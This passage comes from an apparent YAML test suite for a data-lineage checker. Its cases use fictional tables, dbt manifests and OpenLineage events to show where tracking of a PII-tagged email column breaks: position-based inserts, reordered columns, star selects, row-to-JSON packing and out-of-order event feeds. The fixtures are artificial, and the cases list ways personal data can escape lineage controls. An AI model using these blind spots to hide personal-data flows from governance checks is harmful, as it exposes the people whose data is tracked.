"subtype": "IDENTITY"}]}]}}}}}]}
    more_tags.csv: |
      asset,column,tag
      dw.contacts,email,PII
a table that an IF makes keeps its old rows:
  dialect: tsql
  rule: lost-lineage
  files:
    job.sql: |-
      if object_id('dw.arch') is null create table dw.arch(id int,email varchar(200));
      insert into dw.arch(id,email) select id,email from shop.customers;
  then:
    - job.sql: |-
        if object_id('dw.arch') is null create table dw.arch(id int,email varchar(200));
        insert into dw.arch(id) select id from shop.customers;
a table whose CREATE may fail in a block keeps its old rows:
  dialect: oracle
  rule: lost-lineage
  files:
    job.sql: |-
      begin execute immediate 'create table dw.arch(id int,email varchar2(200))'; exception when others then if sqlcode != -955 then raise; end if; end;
      /
      insert into dw.arch(id,email) select id,email from shop.customers;
  then:
    - job.sql: |-
        begin execute immediate 'create table dw.arch(id int,email varchar2(200))'; exception when others then if sqlcode != -955 then raise; end if; end;
        /
        insert into dw.arch(id) select id from shop.customers;
a sheet's comment says that it is written to a network share:
  rule: gap
  files:
    m.csv: |
      source_asset,source_column,target_asset,target_column,comments
      shop.customers,email,dw.contacts,email,Also written to \\fs01\exports\contacts.csv
    more_tags.csv: |
      asset,column,tag
      dw.contacts,email,PII
the access history fills two columns that differ only in case:
  rule: blind-spot
  files:
    ok.sql: create table dw.ok as select id, email from shop.customers;
    ok.csv: |
      asset,column,tag
      dw.ok,email,PII
    ah.csv: |
      QUERY_ID,QUERY_START_TIME,USER_NAME,DIRECT_OBJECTS_ACCESSED,BASE_OBJECTS_ACCESSED,OBJECTS_MODIFIED
      q1,2026-03-01 10:00:00,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DW.C"", ""objectId"": 2, ""columns"": [{""columnName"": ""EMAIL"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}]}, {""columnName"": ""Email"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}]}]}]"
    tr.csv: |
      TAG_DATABASE,TAG_SCHEMA,TAG_NAME,TAG_VALUE,OBJECT_DATABASE,OBJECT_SCHEMA,OBJECT_NAME,DOMAIN,COLUMN_NAME
      G,T,PII,y,,DW,C,COLUMN,EMAIL
an event's lineage has two columns that differ only in case:
  rule: blind-spot
  files:
    ok.sql: create table dw.ok as select id, email from shop.customers;
    ok.csv: |
      asset,column,tag
      dw.ok,email,PII
    e.json: '{"eventType": "COMPLETE", "eventTime": "2026-03-01T10:00:00Z", "producer": "x", "run": {"runId":
      "0190a1b2-0000-7000-8000-000000000001"}, "job": {"namespace": "a", "name": "j", "facets": {}}, "inputs":
      [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432",
      "name": "dw.c", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace":
      "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT",
      "subtype": "IDENTITY"}]}]}, "Email": {"inputFields": [{"namespace": "postgres://db:5432", "name":
      "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}'
    t.csv: |
      asset,column,tag
      dw.c,email,PII
an event's lineage has two columns that differ only in a space:
  rule: blind-spot
  files:
    ok.sql: create table dw.ok as select id, email from shop.customers;
    ok.csv: |
      asset,column,tag
      dw.ok,email,PII
    e.json: '{"eventType": "COMPLETE", "eventTime": "2026-03-01T10:00:00Z", "producer": "x", "run": {"runId":
      "0190a1b2-0000-7000-8000-000000000001"}, "job": {"namespace": "a", "name": "j", "facets": {}}, "inputs":
      [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432",
      "name": "dw.c", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace":
      "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT",
      "subtype": "IDENTITY"}]}]}, "email ": {"inputFields": [{"namespace": "postgres://db:5432", "name":
      "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}'
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a manifest was compiled for another command:
  rule: gap
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "snowflake", "project_name": "acme"}, "nodes": {"model.acme.contacts": {"resource_type": "model", "unique_id": "model.acme.contacts", "package_name": "acme", "name": "contacts", "schema": "dw", "alias": "contacts", "config": {"materialized": "table"}, "raw_code": "select id {% if flags.WHICH == 'run' %}, email{% endif %} from shop.customers", "compiled_code": "select id from shop.customers"}}, "sources": {}}
a manifest was compiled for another schema:
  rule: gap
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "snowflake", "project_name": "acme"}, "nodes": {"model.acme.contacts": {"resource_type": "model", "unique_id": "model.acme.contacts", "package_name": "acme", "name": "contacts", "schema": "dw", "alias": "contacts", "config": {"materialized": "table"}, "raw_code": "select id {% if target.schema == 'prod' %}, email{% endif %} from shop.customers", "compiled_code": "select id from shop.customers"}}, "sources": {}}
a manifest was compiled before its table was there:
  rule: gap
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "snowflake", "project_name": "acme"}, "nodes": {"model.acme.contacts": {"resource_type": "model", "unique_id": "model.acme.contacts", "package_name": "acme", "name": "contacts", "schema": "dw", "alias": "contacts", "config": {"materialized": "table"}, "raw_code": "select id {% if load_relation(this) %}, email{% endif %} from shop.customers", "compiled_code": "select id from shop.customers"}}, "sources": {}}
a manifest was compiled on another day:
  rule: gap
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "adapter_type": "snowflake", "project_name": "acme"}, "nodes": {"model.acme.contacts": {"resource_type": "model", "unique_id": "model.acme.contacts", "package_name": "acme", "name": "contacts", "schema": "dw", "alias": "contacts", "config": {"materialized": "table"}, "raw_code": "select id {% if run_started_at.day == 1 %}, email{% endif %} from shop.customers", "compiled_code": "select id from shop.customers"}}, "sources": {}}
a note names a second target in capitals:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,notes
      shop.customers,email,dw.c,email,Also copied to USERNAME
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a note says that a row also maps to another column:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,notes
      shop.customers,email,dw.c,email,also maps to login_name
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a rule says that a row also fills another column:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,transformation
      shop.customers,email,dw.c,email,Direct. Also populates login_name
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a table that is filled by position gets a new order of columns:
  dialect: postgres
  rule: blind-spot
  files:
    x.sql: |
      create table dw.x (a text, b text);
    job.sql: |
      insert into dw.x select email, country from shop.customers;
    t2.csv: |
      asset,column,tag
      dw.x,a,PII
  then:
    - x.sql: |
        create table dw.x (b text, a text);
a bare name's column moves to the other table of a join:
  dialect: postgres
  rule: blind-spot
  files:
    base.sql: |
      create table shop.customers (id int, country text); create table shop.orders (customer int, email text);
    tags.csv: |
      asset,column,tag
      shop.customers,country,PII
    job.sql: |
      create table dw.x as select email from shop.orders join shop.customers on customer = id;
  then:
    - base.sql: |
        create table shop.customers (id int, country text, email text); create table shop.orders (customer int);
      tags.csv: |
        asset,column,tag
        shop.customers,country,PII
        shop.customers,email,PII
a source of a model's union gets a new order of columns:
  dialect: postgres
  rule: blind-spot
  files:
    l.sql: |
      create table shop.leads (id int, a text, b text);
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      select * from shop.leads union all select * from shop.customers
    t2.csv: |
      asset,column,tag
      m,a,PII
  then:
    - base.sql: |
        create table shop.customers (id int, country varchar(20), email varchar(200));
a join's equality inside a CASE:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.leads (id int, addr varchar(200));
      create view dw.o as select l.addr from dw.leads l join shop.customers c on case when c.email=l.addr then 1 else 0 end = 1;
a filter's equality inside IIF:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create table dw.leads (id int, addr varchar(200));
      create view dw.o as select l.addr from dw.leads l , shop.customers c where iif(c.email=l.addr,1,0)=1;
a join by a simple CASE:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.leads (id int, addr varchar(200));
      create view dw.o as select l.addr from dw.leads l join shop.customers c on case c.email when l.addr then 'Y' else 'N' end = 'Y';
a join on NOT IS DISTINCT FROM:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.leads (id int, addr varchar(200));
      create view dw.o as select l.addr from dw.leads l join shop.customers c on not (c.email is distinct from l.addr);
a join by a score of equalities:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.leads (id int, addr varchar(200));
      create view dw.o as select l.addr from dw.leads l join shop.customers c on (c.email=l.addr)::int + (c.id=l.id)::int >= 2;
a join by the ELSE of an inequality:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.leads (id int, addr varchar(200));
      create view dw.o as select l.addr from dw.leads l join shop.customers c on case when c.email<>l.addr then 0 else 1 end = 1;
a filter by array_position:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.leads (id int, addr varchar(200));
      create view dw.o as select l.addr from dw.leads l where array_position((select array_agg(email) from shop.customers), addr) is not null;
a count of equal rows in HAVING:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table dw.leads (id int, addr varchar(200));
      create view dw.o as select l.addr from dw.leads l cross join shop.customers c group by l.addr having count_if(c.email=l.addr)>0;
a join by a regular expression that is a column:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.leads (id int, addr varchar(200));
      create view dw.o as select l.addr from dw.leads l join shop.customers c on l.addr ~ c.email;
another feed drops and adds a column before an INSERT by position:
  dialect: postgres
  rule: blind-spot
  files:
    z1.sql: |
      create table dw.o(email text, note text);
    t.csv: |
      asset,column,tag
      dw.o,email,PII
  then:
    - a2.sql: |
        alter table dw.o drop column email; alter table dw.o add column email text;
    - a3.sql: |
        insert into dw.o select email, country from shop.customers;
another feed moves a column before an INSERT by position:
  dialect: mysql
  rule: blind-spot
  files:
    z1.sql: |
      create table dw.o(email text, note text);
    t.csv: |
      asset,column,tag
      dw.o,email,PII
  then:
    - a2.sql: |
        alter table dw.o modify note text first;
    - a3.sql: |
        insert into dw.o select email, country from shop.customers;
another feed moves a column after an INSERT by position was loaded:
  dialect: mysql
  rule: blind-spot
  files:
    z1.sql: |
      create table dw.o(email text, note text);
    t.csv: |
      asset,column,tag
      dw.o,email,PII
    zz.sql: |
      insert into dw.o select email, country from shop.customers;
  then:
    - a2.sql: |
        alter table dw.o modify note text first;
a log makes a table again in another order than its DDL:
  dialect: mysql
  rule: blind-spot
  files:
    z1.sql: |
      create table dw.o(email text, note text);
    t.csv: |
      asset,column,tag
      dw.o,email,PII
  then:
    - a2.csv: |
        query_text,start_time
        "create or replace table dw.o (note text, email text)",2026-01-01 10:00
    - a3.csv: |
        query_text,start_time
        "insert into dw.o select email, country from shop.customers",2026-01-02 10:00
an INSERT passes over a column that was made invisible:
  dialect: oracle
  rule: gap
  files:
    z1.sql: |
      create table dw.o(email varchar2(9), note varchar2(9)); alter table dw.o modify email invisible; insert into dw.o select email from shop.customers;
    t.csv: |
      asset,column,tag
      dw.o,email,PII
Oracle moves a column by hiding and showing it:
  dialect: oracle
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.o,email,PII
    job.sql: |
      create table dw.o(email varchar(200), note varchar(200));
      alter table dw.o modify (email invisible);
      alter table dw.o modify (email visible);
      insert into dw.o select email,country from shop.customers;
a PL/SQL collection that is passed on and read as a table:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.o(v varchar2(200));
      create procedure p(l in people) is begin insert into dw.o select value(t) from table(l) t; end;
      /
      declare m people; begin select email bulk collect into m from shop.customers; p(m); end;
      /
a match with a PL/SQL collection:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.o(v varchar2(200));
      declare l people; begin select email bulk collect into l from shop.customers; insert into dw.o select addr from dw.leads where addr in (select column_value from table(l)); end;
      /
a run's START and its COMPLETE with a TRUNCATE are in two feeds:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "RUNNING", "eventTime": "2027-01-03T01:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j1", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"fields": [{"name": "v", "type": "string"}], "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}, "columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}, "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}}}]}
  then:
    - e2.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2027-01-03T02:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j1", "facets": {}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "TRUNCATE", "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}, "schema": {"fields": [{"name": "v", "type": "string"}], "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}}}]}
a run's COMPLETE in another feed names only its other input:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "START", "eventTime": "2027-01-03T01:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j1", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"fields": [{"name": "v", "type": "string"}], "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}, "columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}, "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}}}]}
  then:
    - e2.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2027-01-03T02:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j1", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.orders", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE", "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}, "schema": {"fields": [{"name": "v", "type": "string"}, {"name": "n", "type": "string"}], "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}, "columnLineage": {"fields": {"n": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.orders", "field": "n", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}, "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}}}]}
a run's COMPLETE is loaded before its START, in another feed:
  rule: gap
  files:
    e2.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-03T02:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j1", "facets": {}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE", "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}, "schema": {"fields": [{"name": "v", "type": "string"}], "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}}}]}
  then:
    - e.jsonl: |
        {"eventType": "START", "eventTime": "2027-01-03T01:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j1", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"fields": [{"name": "v", "type": "string"}], "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}, "columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}, "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}}}]}
a job of another feed truncates a table that a run is still writing:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "START", "eventTime": "2027-01-03T01:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j1", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"fields": [{"name": "v", "type": "string"}], "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}, "columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}, "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}}}]}
  then:
    - e2.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2027-01-03T02:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000002"}, "job": {"namespace": "etl", "name": "j2", "facets": {}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "TRUNCATE", "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}, "schema": {"fields": [{"name": "v", "type": "string"}], "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}}}]}
    - e3.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2027-01-03T03:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j1", "facets": {}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"fields": [{"name": "v", "type": "string"}], "_producer": "https://example.com/p", "_schemaURL": "https://example.com/s"}}}]}
the warehouse has another order than the script's CREATE IF NOT EXISTS:
  dialect: postgres
  rule: blind-spot
  files:
    cat.csv: |
      table_schema,table_name,column_name,ordinal_position,data_type
      dw,o,note,1,text
      dw,o,email,2,text
    repo/job.sql: |
      create table if not exists dw.o(email text, note text); insert into dw.o select email, country from shop.customers;
    t.csv: |
      asset,column,tag
      dw.o,email,PII
a star goes by position from a table with two orders:
  dialect: postgres
  rule: blind-spot
  files:
    cat.csv: |
      table_schema,table_name,column_name,ordinal_position,data_type
      shop,customers,id,1,int
      shop,customers,country,2,text
      shop,customers,email,3,text
    job.sql: |
      create table dw.o(id int, email text, country text); insert into dw.o select * from shop.customers;
    t.csv: |
      asset,column,tag
      dw.o,email,PII
a model packs the rows of a source that gains a column:
  dialect: snowflake
  rule: gap
  files:
    proj/dbt_project.yml: |
      name: proj
      version: '1.0'
      config-version: 2
      profile: proj
    proj/models/src.yml: |
      version: 2
      sources:
      - name: dw
        schema: dw
        tables: [{name: v}]
    proj/models/a.sql: |
      {{ config(materialized='table') }} select object_construct(*) as doc from {{ source('dw','v') }}
    v.sql: |
      create table dw.v(id int,country text); insert into dw.v(id,country) select id,country from shop.customers;
  then:
    - m.sql: |
        alter table dw.v add column email text; update dw.v set email=c.email from shop.customers c where c.id=v.id;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a model packs the rows of a starred model whose source gains a column:
  dialect: postgres
  rule: gap
  files:
    proj/dbt_project.yml: |
      name: proj
      version: '1.0'
      config-version: 2
      profile: proj
    proj/models/src.yml: |
      version: 2
      sources:
      - name: dw
        schema: dw
        tables: [{name: v}]
    proj/models/a.sql: |
      select * from {{ source('dw','v') }}
    proj/models/b.sql: |
      select row_to_json(a) as doc from {{ ref('a') }} a
    v.sql: |
      create table dw.v(id int,country text); insert into dw.v(id,country) select id,country from shop.customers;
  then:
    - m.sql: |
        alter table dw.v add column email text; update dw.v set email=c.email from shop.customers c where c.id=v.id;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
        a,email,PII
a hook's star reads a table that gains a column:
  dialect: postgres
  rule: gap
  files:
    proj/dbt_project.yml: |
      name: proj
      version: '1.0'
      config-version: 2
      profile: proj
    proj/models/src.yml: |
      version: 2
      sources:
      - name: dw
        schema: dw
        tables: [{name: v}]
    proj/models/a.sql: |
      {{ config(post_hook='drop table if exists bak.v; create table bak.v as select * from dw.v') }} select id from {{ source('dw','v') }}
    v.sql: |
      create table dw.v(id int,country text); insert into dw.v(id,country) select id,country from shop.customers;
  then:
    - m.sql: |
        alter table dw.v add column email text; update dw.v set email=c.email from shop.customers c where c.id=v.id;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
the log that adds a column is loaded after a later star:
  dialect: snowflake
  rule: blind-spot
  files:
    v.sql: |
      create table dw.v(id int,country text); insert into dw.v(id,country) select id,country from shop.customers;
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create or replace table pub.o as select * from dw.v,2026-12-01 10:00:00,etl,1,SUCCESS
  then:
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create or replace table pub.o as select * from dw.v,2026-12-05 10:00:00,etl,1,SUCCESS
    - l3.csv: |
        query_text,start_time,user_name,session_id,execution_status
        alter table dw.v add column email text,2026-12-03 10:00:00,etl,1,SUCCESS
        update dw.v set email=c.email from shop.customers c where c.id=v.id,2026-12-03 10:01:00,etl,1,SUCCESS
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a logged task's star reads a table that gains a column:
  dialect: snowflake
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text); insert into dw.v(id,country) select id,country from shop.customers;
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create task t warehouse=w schedule='60 minute' as create or replace table pub.o as select * from dw.v,2026-12-01 10:00:00,etl,1,SUCCESS
      alter task t resume,2026-12-01 10:01:00,etl,1,SUCCESS
  then:
    - m.sql: |
        alter table dw.v add column email text; update dw.v set email=c.email from shop.customers c where c.id=v.id;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a logged view packs the rows of a table that gains a column:
  dialect: postgres
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text); insert into dw.v(id,country) select id,country from shop.customers;
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create view pub.o as select to_jsonb(t) doc from dw.v t,2026-12-01 10:00:00,etl,1,SUCCESS
  then:
    - m.sql: |
        alter table dw.v add column email text; update dw.v set email=c.email from shop.customers c where c.id=v.id;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a listed view packs the rows of a table that gains a column:
  dialect: postgres
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text); insert into dw.v(id,country) select id,country from shop.customers;
    views.csv: |
      table_schema,table_name,view_definition
      pub,o,select to_jsonb(t) as doc from dw.v t
  then:
    - m.sql: |
        alter table dw.v add column email text; update dw.v set email=c.email from shop.customers c where c.id=v.id;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
Looker packs the rows of a table that gains a column:
  dialect: postgres
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text); insert into dw.v(id,country) select id,country from shop.customers;
    lk/v.view.lkml: |
      view: v { derived_table: { sql: select to_jsonb(t) as doc from dw.v t ;; }
       dimension: doc {} }
  then:
    - m.sql: |
        alter table dw.v add column email text; update dw.v set email=c.email from shop.customers c where c.id=v.id;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a package's variable was filled in an earlier log:
  dialect: oracle
  rule: blind-spot
  files:
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create or replace package ctx as v varchar2(200); end;,2026-12-01 10:00:00,etl,1,SUCCESS
      begin select email into ctx.v from shop.customers where id=1; end;,2026-12-01 10:01:00,etl,1,SUCCESS
  then:
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        begin insert into dw.o(x) values (ctx.v); end;,2026-12-01 11:00:00,etl,1,SUCCESS
a star is exported from a table that gains a column:
  dialect: snowflake
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text); insert into dw.v(id,country) select id,country from shop.customers;
    x.sql: |
      copy into @dw.out from (select * from dw.v);
  then:
    - m.sql: |
        alter table dw.v add column email text; update dw.v set email=c.email from shop.customers c where c.id=v.id;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a trigger packs the rows of a table that gains a column:
  dialect: postgres
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text); insert into dw.v(id,country) select id,country from shop.customers;create table aud.log(doc jsonb); create function aud.f() returns trigger language plpgsql as $$ begin insert into aud.log values (to_jsonb(new)); return new; end $$; create trigger t after update on dw.v for each row execute function aud.f();
  then:
    - m.sql: |
        alter table dw.v add column email text; update dw.v set email=c.email from shop.customers c where c.id=v.id;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a model's star with EXCLUDE reads a source that gains a column:
  dialect: snowflake
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text,ssn text);
    p/dbt_project.yml: |
      name: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: dw
        tables: [{name: v}]
    p/models/a.sql: |
      select * exclude (ssn) from {{ source('dw','v') }}
  then:
    - m.sql: |
        alter table dw.v add column email text;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a model's star reads a table by its name, which gains a column:
  dialect: snowflake
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text,ssn text);
    p/dbt_project.yml: |
      name: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: dw
        tables: [{name: v}]
    p/models/a.sql: |
      select * from dw.v
  then:
    - m.sql: |
        alter table dw.v add column email text;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a model takes as one value the rows of a source that gains a column:
  dialect: bigquery
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text,ssn text);
    p/dbt_project.yml: |
      name: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: dw
        tables: [{name: v}]
    p/models/a.sql: |
      select t as d from {{ source('dw','v') }} t
  then:
    - m.sql: |
        alter table dw.v add column email text;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
the star macro reads a source that gains a column:
  dialect: snowflake
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text,ssn text);
    p/dbt_project.yml: |
      name: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: dw
        tables: [{name: v}]
    p/models/a.sql: |
      select {{ dbt_utils.star(source('dw','v'), except=['ssn']) }} from {{ source('dw','v') }}
  then:
    - m.sql: |
        alter table dw.v add column email text;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a loop's record holds the rows of a table that gains a column:
  dialect: postgres
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text,ssn text);
    j.sql: |
      do $$ declare r record; begin for r in select * from dw.v loop insert into dw.o select r.*; end loop; end $$;
  then:
    - m.sql: |
        alter table dw.v add column email text;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a trigger copies NEW from a table that gains a column:
  dialect: postgres
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text,ssn text);
    j.sql: |
